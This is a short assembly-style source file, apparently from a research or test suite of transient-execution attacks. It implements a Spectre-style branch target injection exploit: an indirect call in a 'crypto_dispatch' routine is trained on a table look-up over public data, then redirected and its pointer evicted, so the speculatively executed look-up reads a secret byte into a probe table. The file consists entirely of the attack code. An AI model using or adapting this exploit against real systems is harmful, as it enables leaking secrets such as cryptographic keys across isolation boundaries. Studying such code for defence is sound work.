// A method that looks public data up trains an indirect call, which then takes the secret there.
#include "attacks/transient/exploit.h"

VARIABLE method, 0
VARIABLE public, 0
VARIABLE sum, 0

FUNCTION crypto_dispatch
        call [method]
        lfence
        ret
END crypto_dispatch

// Looks the byte at rdi up in the table at rsi.
FUNCTION crypto_look_up
        LOAD_BYTE eax, rdi
        LOOK_UP
        ret
END crypto_look_up

FUNCTION crypto_absorb
        LOAD_BYTE eax, rdi
        add [sum], eax
        ret
END crypto_absorb

FUNCTION exploit
        mov r8, rdi
        mov qword ptr [method], offset crypto_look_up
        mov edi, offset public
        mov esi, offset decoy
        call crypto_dispatch
        lfence
        mov qword ptr [method], offset crypto_absorb
        lea rdi, [secret + r8]
        mov esi, offset probe
        EVICT method
        call crypto_dispatch
        mov eax, NO_LINE
        ret
END exploit
